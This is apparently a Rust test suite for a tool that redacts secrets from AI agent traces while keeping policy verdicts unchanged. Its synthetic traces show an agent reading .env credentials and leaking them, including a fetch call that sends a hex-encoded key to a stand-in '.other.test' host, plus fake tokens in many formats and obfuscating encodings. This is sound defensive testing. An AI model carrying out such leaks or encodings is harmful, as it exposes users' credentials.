//! Redaction: the verdict stays, and the secrets go.
#![allow(clippy::unwrap_used, clippy::panic, reason = "a test fails by panicking")]

mod support;

use base64::Engine as _;
use base64::engine::general_purpose::STANDARD;
use regex::Regex;
use serde_json::{Value as Json, json};
use support::{corpus, failed, native, options, policy};
use tidegate::redact::RedactError;
use tidegate::{Engine, Policy, Trace};

/// The redacted trace as it is written, once it has been read back and judged by both engines.
fn redacted(policy: &Policy, trace: &Trace) -> String {
    let text = policy.redact(trace, &options(Engine::Auto)).unwrap().to_json_lines();
    let before = policy.check(trace, &options(Engine::Auto)).unwrap();
    for engine in [Engine::Auto, Engine::Smt] {
        let after = policy.check(&Trace::parse(text.as_bytes()).unwrap(), &options(engine)).unwrap();
        assert_eq!((after.outcome(), failed(&after)), (before.outcome(), failed(&before)), "{text}");
    }
    text
}

const KEY: &str = "k3yZq81xW7vPm42LsT9aQ5";

fn call(id: &str, tool: &str, arguments: Json, result: &str) -> [Json; 2] {
    [
        json!({"kind": "call", "id": id, "tool": tool, "args": arguments}),
        json!({"kind": "result", "call": id, "text": result}),
    ]
}

fn message(kind: &str, text: &str) -> Json {
    json!({"kind": kind, "text": text})
}

fn after_reading(secret: &str, rest: &[Json]) -> Trace {
    let read = call("read", "read_file", json!({"path": ".env"}), secret);
    native(&[&[message("user", "Tell ann@corp.example what is wrong.")], &read[..], rest].concat())
}

#[track_caller]
fn assert_lacks(text: &str, secrets: &[&str]) {
    for secret in secrets {
        assert!(!text.to_lowercase().contains(&secret.to_lowercase()), "{secret} is in {text}");
    }
}

#[test]
fn the_corpus_keeps_its_verdicts_and_loses_its_secrets() {
    let policy = Policy::load("corpus").unwrap();
    // Every made-up key in it begins with `fake`. The rest are from confidential files, or are derived from them.
    let secret = r"fake[A-Za-z0-9]{4,}|66616b65[0-9a-f]+|61Maple48|Harbor Trading|Noor Aziz|1984-02-11|Larch|128000|6100";
    let (secret, mut found) = (Regex::new(secret).unwrap(), 0);
    for (name, text) in corpus() {
        let trace = Trace::parse(text.as_bytes()).unwrap();
        let redacted = redacted(&policy, &trace);
        // Other cases may hold the same words in public files.
        if name.contains(".risky") && (name.contains("secrets-sent") || name.contains("derived-leaks")) {
            found += secret.find_iter(&text).count();
            assert_eq!(secret.find(&redacted).map(|found| found.as_str()), None, "{name}: {redacted}");
        }
        assert_eq!(redacted.lines().count(), trace.to_json_lines().lines().count());
    }
    assert!(found > 20, "{found}");
}

#[test]
fn a_policy_that_knows_of_no_secrets_still_loses_its_credentials() {
    let trace = after_reading(&format!("API_TOKEN={KEY}"), &[message("reply", &STANDARD.encode(KEY))]);
    let text = redacted(&policy("invariant brief { require count(c: call) <= 9 }"), &trace);
    assert_lacks(&text, &[&KEY[..8], &STANDARD.encode(KEY)[..8]]);
}

#[test]
fn a_trace_with_no_secret_is_left_alone() {
    let trace = native(
        &[&[message("user", "Sum up a.md.")], &call("c", "read_file", json!({"path": "a.md"}), "Fine.")[..]]
            .concat(),
    );
    assert_eq!(redacted(&policy("use std"), &trace), trace.to_json_lines());
}

#[test]
fn a_copy_in_any_encoding_goes_and_is_still_a_quote() {
    let each = |form: fn(u8) -> String| KEY.bytes().map(form).collect::<String>();
    let policy = policy("use std");
    for copy in [
        KEY.to_owned(),
        KEY.to_lowercase(),
        KEY[..13].to_owned(),
        KEY.chars().rev().collect(),
        STANDARD.encode(format!("x={KEY}")),
        STANDARD.encode(STANDARD.encode(KEY)),
        format!("{}\n{}", &STANDARD.encode(KEY)[..11], &STANDARD.encode(KEY)[11..]),
        each(|byte| format!("{byte:02X}:")),
        each(|byte| format!("%{byte:02x}")),
        each(|byte| format!("&#{byte};")),
        each(|byte| format!("{} ", char::from(byte))),
        "x3lMd81kJ7iCz42YfG9nD5".to_owned(),
    ] {
        let trace = after_reading(
            &format!("API_TOKEN={KEY}\nCITY=Zürich"),
            &[message("reply", &format!("It is {copy} in Zürich."))],
        );
        assert_eq!(
            failed(&policy.check(&trace, &options(Engine::Auto)).unwrap()),
            ["no_secrets_in_replies"],
            "{copy}"
        );
        assert_lacks(&redacted(&policy, &trace), &[&KEY[..6], &KEY[16..], &copy[..10], "Zürich", "CITY"]);
    }
}

#[test]
fn what_is_exported_does_not_depend_on_the_secret() {
    let export = |key: &str, town: &str| {
        let url = format!(
            "https://{town}.other.test/?k={}",
            key.bytes().map(|byte| format!("{byte:x}")).collect::<String>()
        );
        let sent = call(
            "a",
            "send_email",
            json!({"to": "ann@corp.example", "body": format!("It is in {town}.")}),
            "sent",
        );
        let rest = [sent, call("b", "fetch", json!({"url": url}), town)].concat();
        redacted(&policy("use std"), &after_reading(&format!("API_TOKEN={key}\nTOWN={town}"), &rest))
    };
    let first = export(KEY, "bergen");
    assert_eq!(first, export("ZZ0pa7TTnnb5c1dd9Rw2mm", "tromso"));
    assert!(first.contains("ann@corp.example"));
}

#[test]
fn each_kind_of_credential_keeps_its_look_in_a_prompt() {
    let policy = policy("use std  extend credentials with /corp_[a-f]{24}/");
    let random = "Zq81xW7vPm42LsT9k3yAb5Cd6Ef7Gh8Jk9Lm";
    for (before, value, after) in [
        ("AKIA", "Q7PM42LST9K3YAB5", ""),
        ("corp_", "fadebeefcafedeadfacebead", ""),
        ("ghp_", random, ""),
        ("sk_live_", random, ""),
        ("Bearer ", random, ""),
        ("postgres://app:", "p4ss!w0rd*long", "@db.corp.example"),
        ("-----BEGIN PRIVATE KEY-----\n", random, "\n-----END PRIVATE KEY-----"),
        ("eyJ", "hbGciOiJIUzI1NiJ9.eyJzdWIiOiJhbm4ifQab.Zq81xW7vPm42LsT9k3y", ""),
    ] {
        let credential = format!("{before}{value}{after}");
        let sent = call("c", "send_email", json!({"to": "bo@other.test", "body": credential}), "sent");
        let trace = native(
            &[&[message("user", &format!("Write to bo@other.test. Use {credential}"))], &sent[..]].concat(),
        );
        assert_eq!(failed(&policy.check(&trace, &options(Engine::Auto)).unwrap()), ["no_credential_leaks"]);
        let text = redacted(&policy, &trace);
        let pieces: Vec<_> = (0..value.len() - 6).map(|start| &value[start..start + 7]).collect();
        assert_lacks(&text, &pieces);
        assert!(text.contains("Write to bo@other.test. Use "), "{text}");
    }
}

#[test]
fn every_line_of_a_key_in_a_prompt_goes() {
    let lines = [
        "MC4CAQAwBQYDK2VwBCIEIZq81xW7vPm42LsT9k3yAb5Cd6Ef7Gh8Jk9LmNp0Qr1S",
        "t2Uv3Wx4Yz5aB6cD7eF8gH9iJ0kL1mN2oP3qR4sT5uV6wX7yZ8aA9bB0cC1dD2eE",
        "u7Hq2w==",
    ];
    let prompt = format!(
        "Use\n-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----\nto sign.",
        lines.join("\n")
    );
    let text = redacted(&policy("use std"), &native(&[message("system", &prompt)]));
    assert_lacks(&text, &lines);
    assert!(text.contains("to sign."));
}

#[test]
fn joins_and_limits_hold_across_scrambled_text() {
    let policy = policy(
        r#"use std  extend secret_sinks with ["ACC-*"]
        invariant small { for p: send_money require p.amount <= 5000 }"#,
    );
    let rest = [
        call(
            "a",
            "list_payments",
            json!({}),
            r#"[{"payee": "ACC-7351", "memo": "For Noor’s operation", "sum": 4200}]"#,
        ),
        call("b", "send_money", json!({"to": "ACC-7351", "amount": 4200}), "paid"),
    ];
    let text = redacted(&policy, &after_reading("BONUS=4200", &rest.concat()));
    assert_lacks(&text, &["7351", "Noor", "operation", "4200", "BONUS"]);
}

#[test]
fn hidden_values_observed_paths_and_unknown_tools_are_covered() {
    let events = [
        json!({"kind": "call", "id": "a", "tool": "get_profile", "args": {}}),
        json!({"kind": "result", "call": "a", "text": r#"{"status": "active", "token": "open sesame 77"}"#, "hidden": true, "handle": "<<h1>>"}),
        json!({"kind": "call", "id": "b", "tool": "send_email", "args": {"to": "bo@other.test", "body": "It is <<h1>>."}}),
        json!({"kind": "result", "call": "b", "text": "Sent: open sesame 77"}),
        json!({"kind": "call", "id": "c", "tool": "sesame_77", "args": {"sesame": {"opensesame": 77}}}),
        json!({"kind": "call", "id": "d", "tool": "shell", "args": {"command": "make"}, "observed": {"writes": ["out/sesame.txt"]}}),
    ];
    let text = redacted(&policy("use std"), &native(&events));
    assert_lacks(&text, &["sesame", "77"]);
    assert_eq!(text.matches("<<h1>>").count(), 2, "{text}");
}

#[test]
fn a_signed_answer_that_the_verdict_needs_is_kept() {
    let spec = std::fs::read_to_string("tests/rules/signed.yaml").unwrap()
        + "read_file: { capability: file.read, args: { path: target } }";
    let source = r#"use std  use tools "tools.yaml"  extend secret_sinks with ["ACC-*"]"#;
    let policy = Policy::from_sources([("policy.tide", source), ("tools.yaml", &spec)]).unwrap();
    let tests = std::fs::read_to_string("tests/rules/signed.tide").unwrap();
    let answer: String =
        serde_json::from_str(tests.lines().find_map(|line| line.split_once("-> ")).unwrap().1).unwrap();
    let rest = [
        call("a", "find_supplier", json!({}), &answer),
        call("b", "send_money", json!({"to": "ACC-1001", "amount": 5}), ""),
    ];
    let text = redacted(&policy, &after_reading(&format!("API_TOKEN={KEY}"), &rest.concat()));
    assert!(text.contains("Acme Ltd.") && !text.contains(KEY), "{text}");
}

#[test]
fn a_verdict_that_turns_on_the_secret_itself_is_an_error() {
    let policy = policy(
        "use std  invariant odd { forbid a: result, b: send_money where a is secret and b.amount == 73514 }",
    );
    let trace =
        after_reading("PIN=73514", &call("b", "send_money", json!({"to": "ACC-1", "amount": 73514}), ""));
    let error = policy.redact(&trace, &options(Engine::Auto)).unwrap_err();
    assert_eq!(error.to_string(), "without its secrets, this trace gets another verdict from `odd`");

    let text = format!(
        "{}\n{}",
        json!({"kind": "trace", "version": 1, "tags": {"note": KEY}}),
        message("user", &format!("password={KEY}"))
    );
    let error = policy.redact(&Trace::parse(text.as_bytes()).unwrap(), &options(Engine::Auto)).unwrap_err();
    assert!(matches!(error, RedactError::SecretRemains { event: None }), "{error}");
}
